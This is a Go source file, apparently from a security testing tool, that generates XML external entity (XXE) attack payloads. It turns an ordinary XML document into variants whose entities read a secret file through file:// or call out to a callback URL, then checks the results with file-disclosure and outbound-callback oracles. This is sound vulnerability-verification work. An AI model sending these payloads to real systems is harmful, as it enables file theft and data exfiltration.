package payload

import (
	"encoding/xml"
	"strings"

	"proofgate/internal/oracle"
)

func xxeClass() Class {
	return Class{
		Name: XXE, Title: "XML external entity", cwes: "611 827",
		rules: "B313 B314 B315 B316 B317 B318 B319 B320 S313 S314 S315 S316 S317 S318 S319 S320",
		words: []string{"xxe", "external entit"}, sinks: []string{"xml"}, attacks: xxeAttacks,
	}
}

func xxeAttacks(c Context) []Attack {
	root, body := withEntity(c.Ordinary)
	document := func(declaration, body string) string { return "<!DOCTYPE " + root + " " + declaration + ">" + body }
	empty := strings.ReplaceAll(body, "&e;", "")
	return append(
		judgedBy(oracle.FileDisclosure, document(`[<!ENTITY e SYSTEM "file://{{SECRET_FILE}}">]`, body)),
		judgedBy(oracle.OutboundCallback,
			document(`[<!ENTITY e SYSTEM "{{CALLBACK_URL}}">]`, body),
			document(`[<!ENTITY % p SYSTEM "{{CALLBACK_URL}}">%p;]`, empty),
			document(`SYSTEM "{{CALLBACK_URL}}"`, empty))...)
}

// withEntity keeps the ordinary document's elements, and puts the entity in each.
func withEntity(ordinary string) (root, body string) {
	decoder := xml.NewDecoder(strings.NewReader(ordinary))
	for {
		from := decoder.InputOffset()
		token, err := decoder.Token()
		if err != nil {
			break
		}
		text := ordinary[from:decoder.InputOffset()]
		if start, opens := token.(xml.StartElement); opens && root == "" {
			root = start.Name.Local
		} else if _, closes := token.(xml.EndElement); closes && text != "" {
			body += "&e;"
		}
		if root != "" {
			body += text
		}
	}
	if !strings.Contains(body, "&e;") {
		return "a", "<a>&e;</a>"
	}
	return root, body
}
